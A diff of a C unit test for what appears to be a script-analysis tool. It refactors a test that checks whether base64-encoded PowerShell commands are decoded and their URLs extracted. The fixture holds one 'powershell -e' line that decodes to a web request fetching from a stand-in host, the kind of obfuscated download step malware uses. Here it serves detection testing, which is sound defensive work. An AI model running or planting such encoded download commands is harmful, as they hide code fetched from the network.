@@ -148,15 +148,21 @@ static void a_script_is_known_by_its_name_or_its_lines(void **state)
 
 static void encoded_commands_are_decoded(void **state)
 {
-    json_object *found = json_object_new_object();
+    struct arena *arena = arena_make();
+    struct static_facts found = {0};
 
-    commands_extract(found,
+    commands_extract(arena,
                      cursor_of("rem http://schemas.test/a\r\n"
-                               "powershell -e aQB3AHIAIABoAHQAdABwADoALwAvAGEALgB0AGUAcwB0AC8AYgA=\r\n"));
-    assert_string_equal(json_compact(json_at(json_member(found, "commands"), 1)),
-                        "{\"text\":\"iwr http://a.test/b\",\"decoded\":true}");
-    assert_string_equal(json_compact(json_member(found, "urls")), "[\"http://a.test/b\"]");
-    json_object_put(found);
+                               "powershell -e aQB3AHIAIABoAHQAdABwADoALwAvAGEALgB0AGUAcwB0AC8AYgA=\r\n"),
+                     &found);
+
+    const struct command *command = list_at(found.commands, 1);
+
+    assert_string_equal(command->text, "iwr http://a.test/b");
+    assert_true(command->decoded);
+    assert_int_equal(list_count(found.urls), 1);
+    assert_string_equal(list_text(found.urls, 0), "http://a.test/b");
+    arena_free(arena);
 }
 
 int main(void)
